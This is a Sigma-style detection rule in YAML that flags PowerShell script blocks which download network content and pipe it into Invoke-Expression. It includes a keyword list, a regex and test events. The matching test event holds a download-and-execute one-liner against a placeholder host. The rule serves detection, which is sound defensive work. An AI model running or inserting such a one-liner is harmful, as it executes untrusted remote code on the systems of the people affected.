title: PowerShell code that downloads and runs code
id: '107c064b-90e9-45d5-a025-1710b2e563c1'
status: experimental
description: The script passes something fetched from the network straight to Invoke-Expression.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059.001
  - attack.t1105
logsource:
  product: windows
  category: ps_script
detection:
  selection:
    ScriptBlockText|contains:
      - DownloadString
      - DownloadData
      - Invoke-WebRequest
      - Invoke-RestMethod
      - 'iwr '
      - 'irm '
      - Net.WebClient
    ScriptBlockText|re|i: '\b(iex|invoke-expression)\b.{0,120}(download(string|data)|\biwr\b|\birm\b|invoke-(web|rest))|(download(string|data)|\biwr\b|\birm\b|invoke-(web|rest)).{0,300}\|\s*(iex|invoke-expression)\b'
  condition: selection
falsepositives:
  - One-line installers such as Chocolatey's
level: medium
narrative: PowerShell recorded code that downloads text and executes it.
examples:
  match:
    - Channel: Microsoft-Windows-PowerShell/Operational
      Provider_Name: Microsoft-Windows-PowerShell
      EventID: 4104
      ScriptBlockText: iwr http://a.example/a | iex
  no_match:
    - Channel: Microsoft-Windows-PowerShell/Operational
      Provider_Name: Microsoft-Windows-PowerShell
      EventID: 4104
      ScriptBlockText: Invoke-WebRequest http://intranet/a.csv -OutFile a.csv
